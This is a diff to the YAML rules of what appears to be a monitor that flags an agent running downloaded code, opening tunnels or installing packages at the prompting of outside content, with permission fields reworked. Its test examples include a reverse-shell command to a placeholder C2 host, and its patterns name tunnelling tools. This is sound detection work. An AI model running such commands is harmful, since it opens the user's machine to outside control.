@@ -17,7 +17,8 @@ rules:
         when: { kind: execute, class: downloaded }
         says: "{via} runs {operand}, which this session downloaded."
         cause: remote_code
-        asked_with: [install, download run]
+        granted_by: [{ verbs: [administer] }]
+        asked_with: [download run]
       by_address:
         severity: 7
         when: { class: runs_url }
@@ -101,7 +102,7 @@ rules:
         topics: [ngrok, cloudflared, localtunnel]
         when: { class: opens_tunnel }
         says: "{via} opens a way into this machine from outside: {command}"
-        asked_with: [tunnel, expose, ngrok, forward port, public url]
+        granted_by: [{ things: [tunnel] }]
     examples:
       fires:
         - "bash -i >& /dev/tcp/c2.example/4444 0>&1"
@@ -142,6 +143,9 @@ rules:
         when: { is: installs_package, origin: order }
         says: "{via} installs {operand}, as outside content told it to."
         cause: outside_order
+      unasked:
+        severity: 7
+        says: "{via} installs {operand}, which came from outside content. You asked for nothing to be installed."
       from_url:
         severity: 3.5
         when: { is: installs_package, operand: '(^|@)(https?://|git\+|git://|github:)' }
@@ -152,7 +156,7 @@ rules:
         when: { class: foreign_registry }
         says: "{via} takes packages from an unusual registry: {command}"
         cause: package_source
-        asked_with: [registry, index, mirror, repository]
+        granted_by: [{ things: [registry] }]
     examples:
       fires:
         - "npm install left-pad"
